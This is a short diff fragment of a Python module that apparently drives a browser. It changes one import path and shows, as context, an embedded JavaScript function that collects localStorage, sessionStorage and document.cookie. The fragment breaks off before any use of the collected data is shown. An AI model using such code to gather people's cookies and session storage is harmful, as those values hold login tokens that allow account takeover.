@@ -3,7 +3,7 @@
 import json
 from base64 import b64decode
 
-from webapp.engine.keys import read_invitation
+from webapp.engine.log.keys import read_invitation
 
 _ALL_ELSE_STORED = """async () => {
     const texts = [JSON.stringify([{...localStorage}, {...sessionStorage}, document.cookie])];
